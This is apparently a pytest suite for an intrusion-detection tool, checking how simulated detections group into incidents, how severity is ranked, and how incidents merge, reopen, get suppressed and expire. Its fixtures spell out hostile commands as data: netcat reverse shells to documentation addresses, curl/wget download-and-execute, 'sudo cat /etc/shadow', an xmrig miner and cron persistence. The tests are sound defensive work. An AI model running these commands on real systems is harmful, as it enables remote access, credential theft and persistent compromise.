"""Which detections form one incident, how incidents rank, and what becomes of them over time."""

import gc

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from backtrail_detect.incidents import lifecycle, narrative, triage
from backtrail_detect.incidents.incident import find_incident, load_incidents
from backtrail_detect.live import LiveDetector
from backtrail_detect.recording import MOST_IN_A_SERIES
from backtrail_detect.review import review
from backtrail_detect.storage import expire_series
from backtrail_graph.errors import BadInputError
from backtrail_graph.model.runs import LIVE
from backtrail_graph.model.types import SECOND
from backtrail_graph.stores import open_store
from backtrail_graph.tracking.reader import Reader
from backtrail_ingest.builder import build
from backtrail_ingest.loading import Loader
from tests.detect.support import ADMIN, INTRUDER, ROOT, Machine, incidents, rules_of

OTHER = "198.51.100.7"


def probe(m, client=INTRUDER):
    return m.run(m.request("id", client), "id")


def intrusion(m):
    """A web shell drops a program, which gets root and installs a job."""
    probe(m)
    m.cut()
    shell = m.request("curl -o /tmp/x http://files.example/x; /tmp/x")
    dropped = m.download(shell, "/tmp/x")
    m.cut()
    root_shell = m.run(m.execute(shell, "/tmp/x", dropped), "bash", **ROOT)
    m.create(root_shell, "/etc/cron.d/x")
    m.cut()
    m.call(m.execute(m.job("/tmp/x"), "/tmp/x", dropped), OTHER, 443)
    return m


def helpers(m, count):
    for number in range(count):
        m.request(f"convert {number}.png", f"192.0.2.{number % 200 + 20}")


def deliver(store, m):
    """Stores the new batches as ingest does."""
    m.cut()
    loader = Loader(store, LIVE, LiveDetector(store))
    while m.batches:
        loader.add(m.batches.pop(0))
        loader.flush()
    return load_incidents(store)


def test_a_worker_keeps_nothing_of_a_transaction_that_it_has_examined(store):
    m, detector = Machine(), LiveDetector(store)
    intrusion(m)
    m.cut()
    loader = Loader(store, LIVE, detector)
    for batch in m.batches:
        loader.add(batch)
    loader.flush()
    gc.collect()
    assert not [it for it in gc.get_objects() if isinstance(it, Reader) and it.store is store]
    assert load_incidents(store)


def outline(found):
    return [(it.score, [(seen.series.rule.name, seen.detection.node) for seen in it.sightings]) for it in found]


def test_an_intrusion_is_one_incident_above_a_servers_helpers(any_store):
    m = Machine()
    helpers(m, 10)
    intrusion(m)
    helpers(m, 10)
    first, routine = incidents(any_store, m)

    assert (first.severity, routine.severity) == ("critical", "info")
    assert rules_of(first) >= {
        "server-asked-identity",
        "download-run",
        "root-without-login",
        "persistence-scheduled-job",
    }
    assert narrative.title(first).startswith("A request to nginx led to ")
    account = list(narrative.account(Reader(any_store), first))
    assert account[0].text.startswith(f"It began on web1 with a request to nginx from {INTRUDER}:")
    assert all(sentence.nodes for sentence in account)


def two_clients(m):
    probe(m)
    m.run(m.request("whoami", OTHER), "whoami")


def two_logins(m):
    m.run(m.login(INTRUDER), "nc -e /bin/sh 203.0.113.1 1")
    m.run(m.login(OTHER), "nc -e /bin/sh 203.0.113.2 2")


def two_jobs(m):
    m.job("nc -e /bin/sh 203.0.113.1 1")
    m.run(m.job("xmrig"), "/opt/xmrig")


def two_services(m):
    m.run(m.init, "nc -e /bin/sh 203.0.113.1 1")
    m.run(m.init, "/opt/xmrig")


@pytest.mark.parametrize("source", ["collector", "auditd"])
@pytest.mark.parametrize("scene", [two_clients, two_logins, two_jobs, two_services])
def test_sharing_only_a_daemon_connects_nothing(store, scene, source):
    m = Machine(source=source)
    scene(m)
    assert [it.severity for it in incidents(store, m)] == ["high", "high"]


@pytest.mark.parametrize(("peers", "count"), [((INTRUDER, OTHER), 2), (("a.example", "b.example"), 1)])
def test_a_job_with_no_recorded_cause_follows_an_intrusion_unless_it_calls_another_address(store, peers, count):
    m = Machine(source="auditd")
    m.run(m.shell(m._new(0, pid=700), "nc", uid=33, euid=33), f"nc -e /bin/sh {peers[0]} 1")
    m.job(f"nc -e /bin/sh {peers[1]} 1")
    assert len(incidents(store, m)) == count


def test_two_peoples_sessions_stay_apart_where_the_log_has_no_sign_ins(store):
    m = Machine(source="auditd")
    for uid in (1000, 1001):
        m.run(m.run(m.sshd, "bash", uid=uid, euid=uid, login_uid=uid, session=uid), "nc -e /bin/sh x.example 1")
    assert [it.severity for it in incidents(store, m)] == ["high", "high"]


def test_only_the_links_that_no_record_proves_are_marked_as_guesses(store):
    (incident,) = incidents(store, intrusion(Machine()))
    guesses = {it.series.rule.name: it.guess for it in incident.sightings}
    assert guesses["download-run"] == guesses["dropped-program-called-out"] == ""
    assert guesses["server-asked-identity"] == f"both were done for the client {INTRUDER}"
    assert sum("is a guess" in it.text for it in narrative.account(Reader(store), incident)) == 1


def test_a_job_that_runs_what_a_request_wrote_is_no_guess(store):
    m = Machine()
    dropped = m.download(m.request("curl -o /tmp/x http://files.example/x"), "/tmp/x")
    m.call(m.execute(m.job("/tmp/x"), "/tmp/x", dropped), OTHER, 443)
    (incident,) = incidents(store, m)
    assert {it.detection.ties.origin for it in incident.sightings} == {"server", "job"}
    assert {it.guess for it in incident.sightings} == {""}


def test_a_web_shell_is_one_incident_where_the_log_shows_no_server(store):
    m = Machine(source="auditd")
    for command in ("ls -la", "uname -a", "id", "wget http://files.example/x"):
        m.wait(20)
        m.run(m.shell(m._new(0, pid=700), command, uid=33, euid=33), command)
    assert [it.severity for it in incidents(store, m)] == ["high"]


def test_a_later_login_from_the_intruders_address_joins_and_an_admins_does_not(store):
    m = Machine()
    probe(m)
    shells = [m.login(address, uid) for address, uid in ((INTRUDER, 1000), (ADMIN, 1001))]
    theirs, admins = (m.sudo(shell, "cat /etc/shadow") for shell in shells)
    first, second = incidents(store, m)
    assert m.id(theirs) in {it.detection.node for it in first.sightings}
    assert [it.detection.node for it in second.sightings] == [m.id(admins)]


@pytest.mark.parametrize("order", [1, -1])
def test_a_hop_connects_two_hosts_whichever_reports_first(store, order):
    jump, db = Machine("jump1", "10.0.0.4"), Machine("db1", "10.0.0.6")
    shell = jump.login(INTRUDER)
    jump.run(shell, "nmap 10.0.0.0/24")
    jump.connect(jump.run(shell, "ssh db1"), ("10.0.0.4", 40022), ("10.0.0.6", 22))
    db.sudo(db.login("10.0.0.4", client_port=40022), "cat /etc/shadow")
    found = [deliver(store, machine) for machine in (jump, db)[::order]][-1]
    assert [len(it.hosts) for it in found] == [2]


def test_an_incident_begins_where_its_first_hop_did(store):
    jump, db = Machine("jump1", "10.0.0.4"), Machine("db1", "10.0.0.6")
    jump.connect(jump.run(jump.login(INTRUDER), "ssh db1"), ("10.0.0.4", 40022), ("10.0.0.6", 22))
    shell = db.login("10.0.0.4", client_port=40022)
    db.wait(5)
    db.sudo(shell, "cat /etc/shadow")
    (incident,) = incidents(store, jump, db)
    assert narrative.title(incident).startswith(f"A login as ann from {INTRUDER} led to a hop to another host and ")


def test_an_admins_busy_session_is_not_high(store):
    m = Machine()
    shell = m.login()
    for command in ("id", "uname -a", "ps aux", "ss -tlnp", "sudo -l", "nmap db1"):
        m.run(shell, command)
    m.execute(shell, "/tmp/install.sh", m.download(shell, "/tmp/install.sh"))
    for path in ("/etc/cron.d/app", "/etc/systemd/system/app.service", "/etc/sudoers.d/app", "/etc/passwd"):
        m.write(m.sudo(shell, f"vim {path}"), m.file(path))
    m.flow("truncate", m.sudo(shell, "truncate -s 0 x"), m.file("/var/log/nginx/access.log"))
    assert [it.severity for it in incidents(store, m)] == ["medium"]


def test_a_flood_is_counted_in_one_incident_even_when_delivered_twice(store):
    m = Machine()
    helpers(m, 150)
    m.cut()
    batches = list(m.batches)
    deliver(store, m)
    m.batches += batches
    (flood,) = deliver(store, m)
    assert len(flood.sightings) == MOST_IN_A_SERIES
    assert sum(it.count for it in flood.sightings) == 150


def test_days_of_routine_are_thinned_and_still_counted(store):
    m = Machine()
    for _ in range(3):
        helpers(m, 30)
        m.wait(86_400)
    (routine,) = incidents(store, m)
    assert (len(routine.sightings), sum(it.count for it in routine.sightings)) == (40, 90)


def test_live_ingest_finds_what_a_review_does(any_store):
    live = outline(deliver(any_store, intrusion(Machine())))
    review(any_store)
    assert live == outline(load_incidents(any_store))


@settings(max_examples=4)
@given(st.permutations(range(4)))
def test_the_order_of_the_evidence_changes_nothing(tmp_path_factory, order):
    m = intrusion(Machine())
    m.cut()
    results = []
    for batches in (m.batches, [m.batches[index] for index in order]):
        with open_store(tmp_path_factory.mktemp("order")) as store:
            for batch in batches:
                store.apply([build(batch)], "logs")
                review(store)
            results.append(outline(load_incidents(store)))
    assert results[0] == results[1]


def test_an_incident_keeps_its_id_and_a_merged_id_leads_to_the_older(store):
    m = Machine()
    shell = m.login(OTHER)
    m.run(shell, "nmap db1")
    (older,) = deliver(store, m)
    probe(m)
    newer, _ = deliver(store, m)
    m.execute(m.request("/srv/x"), "/srv/x", m.create(shell, "/srv/x"))
    m.run(m.execute(m.request("/srv/y"), "/srv/y", m.create(shell, "/srv/y")), "whoami")

    assert [it.id for it in deliver(store, m)] == [older.id]
    assert find_incident(store, newer.id).id == older.id
    review(store)
    assert find_incident(store, newer.id).id == older.id


def test_a_new_detection_reopens_a_closed_incident(store):
    m = Machine()
    probe(m)
    (incident,) = deliver(store, m)
    lifecycle.assign(store.metadata, incident, "ann")
    lifecycle.close(store.metadata, incident, "a test", "malicious")
    review(store)
    assert find_incident(store, incident.id).status == "closed"

    m.run(m.request("whoami"), "whoami")
    (again,) = deliver(store, m)
    assert (again.id, again.status, again.reopened, again.triage.owner) == (incident.id, "new", True, "ann")


def test_a_suppression_covers_only_its_like_and_can_be_lifted(store):
    m = Machine()
    m.run(m.login(), "nmap 10.0.0.1")
    (incident,) = deliver(store, m)
    with pytest.raises(BadInputError, match="benign"):
        lifecycle.close(store.metadata, incident, "ours", "malicious", "ann")
    lifecycle.close(store.metadata, incident, "our weekly scan", "benign", "ann")

    m.run(m.login("192.0.2.11"), "nmap 10.0.0.1")
    unlike = [m.run(m.login("192.0.2.12"), "nmap 10.0.0.2"), m.run(m.login("192.0.2.13", uid=1001), "nmap 10.0.0.1")]
    still_open = [it for it in deliver(store, m) if it.status != "closed"]
    assert {it.sightings[0].detection.node for it in still_open} == set(map(m.id, unlike))

    (likeness,) = triage.load_suppressions(store.metadata)
    triage.lift_suppression(store.metadata, likeness)
    assert sum(it.status != "closed" for it in load_incidents(store)) == 3


def test_retention_removes_live_detections_and_keeps_an_imports(store):
    live, imported = Machine("live"), Machine("imported")
    probe(live), probe(imported, OTHER)
    deliver(store, live)
    assert len(incidents(store, imported)) == 2
    expire_series(store, live.now + 2 * 86_400 * SECOND)
    assert [Reader(store).host(it.hosts[0]).name for it in load_incidents(store)] == ["imported"]
